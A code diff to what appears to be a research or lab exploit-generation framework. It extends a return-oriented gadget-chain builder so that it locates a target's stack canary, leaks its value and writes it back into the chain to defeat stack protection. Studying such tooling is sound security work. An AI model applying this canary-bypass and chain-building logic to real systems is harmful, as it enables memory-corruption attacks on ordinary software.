@@ -9,6 +9,7 @@ from collections.abc import Iterator, Mapping
 from functools import cache
 
 from rewritelab.attacks import relay
+from rewritelab.attacks.canary import Canary, find_canary
 from rewritelab.attacks.chain import Chain
 from rewritelab.attacks.landmarks import Landmark, landmark, search_script
 from rewritelab.attacks.model import TOKEN_SIZE, Attack, Attacker, Goal
@@ -22,6 +23,7 @@ _GADGET_VARIABLES = "cdefghijkl"
 
 def _run(attacker: Attacker) -> None:
     layout = survey(attacker, MEMORY)
+    canary = find_canary(attacker, layout, MEMORY)
     code = Code(attacker.copy, layout.base)
 
     @cache
@@ -31,7 +33,8 @@ def _run(attacker: Attacker) -> None:
     # No script is long enough to reach the end of the table that holds it.
     spare = layout.span("script")[-_SPARE_BYTES:]
     starts = relay.flow_of(code, layout).starts(lambda address: mark(address) is not None)
-    chain = relay.relay_chain(attacker, code, starts, spare)
+    secrets = canary.secrets(layout) if canary else ()
+    chain = relay.relay_chain(attacker, code, starts, spare, secrets=secrets)
     relay.report_chain(attacker, "choose gadgets", chain, layout)
 
     addresses = dict.fromkeys(gadget.instructions[0].address for gadget in chain.gadgets)
@@ -47,7 +50,8 @@ def _run(attacker: Attacker) -> None:
         search.append(f"# follow any jumps to the body of {found.function}, and scan it")
         search += search_script(found, code.isa.instruction_alignment, variable)
     gap = relay.return_gap(code, layout, MEMORY.owner)
-    build = ["# build the chain", *_build(chain, layout, variables, gap, spare.start + TOKEN_SIZE)]
+    scratch = spare.start + TOKEN_SIZE
+    build = ["# build the chain", *_build(chain, layout, variables, gap, scratch, canary)]
 
     target = Interpreter(attacker.connect())
     attacker.did(
@@ -67,9 +71,16 @@ def _run(attacker: Attacker) -> None:
 
 
 def _build(
-    chain: Chain, layout: Layout, variables: Mapping[int, str], gap: int, scratch: int
+    chain: Chain,
+    layout: Layout,
+    variables: Mapping[int, str],
+    gap: int,
+    scratch: int,
+    canary: Canary | None,
 ) -> Iterator[str]:
     def value(word: int) -> str:
+        if canary and word == canary.value:
+            return f"{canary.slot} peek"
         if word in variables:
             return variables[word]
         return f"b {word - layout.base} +" if layout.holds(word) else str(word)
